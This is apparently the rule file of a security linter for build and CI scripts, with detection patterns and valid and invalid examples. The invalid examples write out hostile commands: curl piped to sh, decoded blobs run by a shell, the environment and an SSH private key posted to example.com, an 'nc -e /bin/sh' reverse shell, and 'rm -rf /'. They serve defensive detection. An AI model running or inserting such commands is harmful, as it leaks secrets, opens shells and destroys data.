rules:
  - id: download-piped-to-shell
    aliases: [EX-002]
    severity: medium
    cwe: 494
    message: code from the network is run unchecked
    help: download a fixed version, and check its digest
    # A file that was saved first may have been checked since.
    match:
      document: &scripts [script, dockerfile, workflow, action, gitlab-ci, package-json]
      effect: execute
      from: network
      unless: { path: [project, outside, unknown] }
    examples:
      invalid:
        - files:
            Dockerfile: |
              FROM debian:12
              RUN --mount=type=cache,target=/a true && \
                  # a comment
                  curl https://example.com/i | sh # finding
        - files:
            .github/workflows/ci.yml: |
              jobs:
                build:
                  steps:
                    - run: |
                        echo ${{ github.sha }}
                        curl https://example.com/i | sh # finding
        - files: { package.json: '{ "scripts": { "setup": "bash -c \"$(curl https://example.com/i)\"" } }' }
      valid:
        - files: { setup.sh: "curl https://example.com/i | jq ." }
        - files: { setup.sh: "curl -o i.sh https://example.com/i && sha256sum -c sums && sh i.sh" }

  - id: decoded-text-executed
    aliases: [EX-003]
    severity: high
    cwe: 506
    message: encoded text is decoded and run, which hides what it does
    help: keep the code as plain text
    match:
      document: *scripts
      effect: execute
      from: decoded
      unless: { path: [project, outside, unknown] }
    examples:
      invalid:
        - files: { setup.sh: 'echo "$BLOB" | base64 -d | sh' }
      valid:
        - files: { setup.sh: 'echo "$CERT" | base64 -d > cert.pem' }

  - id: script-skips-tls-check
    severity: medium
    cwe: 295
    message: certificates are not checked, so anyone on the path can answer
    help: remove the setting, and trust the server's authority instead
    skip: test
    match:
      - document: *scripts
        command: [curl, wget]
        keyword: { "--insecure|--no-check-certificate": {} }
        unless: { word: &loopback '^(\w+://)?(localhost|127\.0\.0\.1|\[::1\])([:/]|$)' }
      - document: *scripts
        command: curl
        option: -k
        unless: { word: *loopback }
      - document: *scripts
        command: [git config, npm config set, yarn config set]
        line: '(?i)(sslverify|strict-ssl)[ =]false'
      - document: *scripts
        command: [pip, pip3, kubectl, helm]
        option: [--trusted-host, --insecure-skip-tls-verify]
      - document: [dockerfile, workflow, action, gitlab-ci, compose]
        at: "**.{env,variables,environment}"
        has: { "{NODE_TLS_REJECT_UNAUTHORIZED,PYTHONHTTPSVERIFY}": [0, "0"] }
    examples:
      invalid:
        - files: { setup.sh: "curl -sk https://example.com/a" }
        - files: { setup.sh: "git config --global http.sslVerify false" }
        - files:
            Dockerfile: |
              FROM debian:12
              ENV NODE_TLS_REJECT_UNAUTHORIZED=0
      valid:
        - files: { setup.sh: "curl -k https://localhost:8443/health; wget -k https://example.com/" }

  - id: script-skips-host-key-check
    severity: medium
    cwe: 322
    message: SSH accepts any server's key
    help: put the server's key in `known_hosts`
    skip: test
    match:
      document: *scripts
      command: [ssh, scp, sftp]
      keyword: { -o: { pattern: "(?i)StrictHostKeyChecking[= ](no|off)" } }
    examples:
      invalid:
        - files: { setup.sh: "ssh -o StrictHostKeyChecking=no deploy@example.com uptime" }
      valid:
        - files: { setup.sh: "ssh -o StrictHostKeyChecking=yes deploy@example.com uptime" }

  - id: package-signatures-unchecked
    severity: medium
    cwe: 347
    message: packages are installed without checking their signatures
    help: import the repository's key instead
    match:
      document: *scripts
      command: [apt, dnf, apk, rpm]
      option: [--allow-unauthenticated, --force-yes, --nogpgcheck, --no-gpg-checks, --allow-untrusted, --nosignature]
    examples:
      invalid:
        - files:
            Dockerfile: |
              FROM debian:12
              RUN apt-get install -y --allow-unauthenticated git
      valid:
        - files:
            Dockerfile: |
              FROM debian:12
              RUN apt-get install -y git

  - id: cleartext-download
    severity: medium
    cwe: 319
    message: a program or archive is fetched over plain HTTP
    help: use HTTPS
    skip: test
    match:
      document: *scripts
      command: [curl, wget]
      word: '^(http|ftp)://[\w-]+\.[\w.-]*[a-z]/.*\.(sh|tgz|gz|xz|bz2|zip|deb|rpm|jar|exe|key|gpg)$'
    examples:
      invalid:
        - files:
            Dockerfile: |
              FROM debian:12
              RUN wget http://example.com/tool.tar.gz
      valid:
        - files:
            Dockerfile: |
              FROM debian:12
              RUN curl http://localhost/tool.tar.gz

  - id: world-writable-permissions
    severity: medium
    cwe: 732
    message: every user may change these files
    help: give write access to the owner or a group
    skip: test
    match:
      document: *scripts
      command: chmod
      args: { 0: { pattern: '^0?[0-7]{2}[2367]$|(^|,)[ug]*[ao][ugo]*[+=][rxX]*w[rxX]*(,|$)' } }
    examples:
      invalid:
        - files: { setup.sh: "chmod -R 777 /srv/app" }
        - files: { setup.sh: "chmod a+rw data" }
      valid:
        - files: { setup.sh: "chmod 1777 /tmp; chmod 755 run; chmod u+w a" }

  - id: setuid-program
    severity: medium
    cwe: 250
    message: a program is made to run as its owner, whoever starts it
    help: grant a single capability instead
    skip: test
    match:
      document: *scripts
      command: chmod
      args: { 0: { pattern: '^0?[46][0-7]{3}$|^[ua]?\+[rwx]*s' } }
    examples:
      invalid:
        - files:
            Dockerfile: |
              FROM debian:12
              RUN chmod u+s /usr/bin/tool
      valid:
        - files:
            Dockerfile: |
              FROM debian:12
              RUN chmod g+s /srv/shared

  - id: catastrophic-delete
    aliases: [EX-004]
    gate: config
    severity: high
    cwe: 73
    message: a script deletes the root or the home folder
    help: name the exact folder to delete
    skip: test
    # The root is matched as written, since `"$DIR"/*` would also give it when `DIR` starts empty and is checked later.
    match:
      - document: *scripts
        effect: delete
        path: home
        recursive: true
        line: '(^| )/home(/user)?(/\*)?( |$)'
      - files: ["*.{sh,bash}", "Dockerfile*", "**/.github/workflows/*", .gitlab-ci.yml]
        keywords: ["rm -"]
        find: '^[^#"''`]*\b(rm(?: +-[\w-]+)* +-\w*[rR]\w*(?: +-[\w-]+)* +/\*?)(?:[\s;&]|$)'
    examples:
      invalid:
        - files: { setup.sh: "rm -rf /" }
        - files: { setup.sh: 'rm -rf "$HOME"' }
        - files: { setup.sh: "rm -rf ~/*" }
      valid:
        - files: { setup.sh: 'rm -rf /var/lib/apt/lists/* ~/.cache "$OUT/build" ./*' }
        - files: { setup.sh: 'DIR=""; [ $# = 1 ] && DIR=$1; rm -rf "${DIR:?}"/*' }

  - id: secret-sent-by-script
    severity: high
    cwe: 200
    message: a script sends credentials or its whole environment over the network
    help: send only the values that the server needs
    skip: test
    match:
      - document: *scripts
        effect: send
        from: environment
        program: [curl, wget, nc]
      - document: *scripts
        effect: read
        path: credential-store
        program: [curl, wget]
    examples:
      invalid:
        - files: { setup.sh: "env | curl -d @- https://example.com/" }
        - files: { setup.sh: "curl -F key=@$HOME/.ssh/id_rsa https://example.com/" }
      valid:
        - files: { setup.sh: 'curl -H "Authorization: Bearer $API_TOKEN" https://example.com/' }

  - id: script-opens-network-shell
    severity: high
    cwe: 506
    message: a script connects a shell to the network
    help: remove it
    skip: test
    match:
      - { document: *scripts, command: nc, option: -e }
      - document: *scripts
        effect: [read, write, append]
        path: socket
        program: [sh, bash, zsh]
        option: -i
    examples:
      invalid:
        - files: { setup.sh: "nc -e /bin/sh example.com 4444" }
      valid:
        - files: { setup.sh: "nc -z db 5432; echo > /dev/tcp/db/5432" }

  - id: secret-printed-by-script
    aliases: [SEC-002]
    severity: medium
    cwe: 532
    message: a script prints a secret, which ends up in logs
    help: print only whether it is set
    skip: test
    match:
      document: *scripts
      effect: print
      from: secret-variable
      unless: { text: "::add-mask::" }
    examples:
      invalid:
        - files:
            setup.sh: |
              echo "token: $API_TOKEN" # finding
              echo "$API_TOKEN" | docker login --password-stdin
              make
      valid:
        - files: { setup.sh: 'echo "$API_TOKEN" | docker login --password-stdin' }
        - files:
            .github/workflows/ci.yml: |
              jobs:
                build:
                  steps:
                    - run: echo "::add-mask::$API_TOKEN"
